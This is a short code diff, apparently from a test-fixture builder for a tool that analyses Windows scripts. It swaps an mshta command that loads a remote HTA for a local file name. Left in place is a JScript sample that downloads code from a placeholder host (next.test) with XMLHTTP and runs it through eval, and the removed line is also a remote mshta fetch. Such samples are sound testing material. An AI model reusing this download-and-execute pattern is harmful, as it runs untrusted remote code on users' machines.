@@ -86,7 +86,7 @@ def build(out):
             run={"runtime": "Mono", "stdout": "hello\n"})
     out.gap("swallowing.vbs", 'On Error Resume Next\nCreateObject("Excel.Application").Quit\n', "unsupported",
             "Excel.Application")
-    out.gap("silenced.bat", "mshta http://page.test/a.hta > nul\n", "unsupported", "mshta")
+    out.gap("silenced.bat", "mshta notes.hta > nul\n", "unsupported", "mshta")
     out.gap("evaluating.js",
             'var http = new ActiveXObject("MSXML2.XMLHTTP"); http.open("GET", "http://next.test/a.js", false);'
             "http.send(); eval(http.responseText);", "payload_unavailable", "http://next.test/a.js")
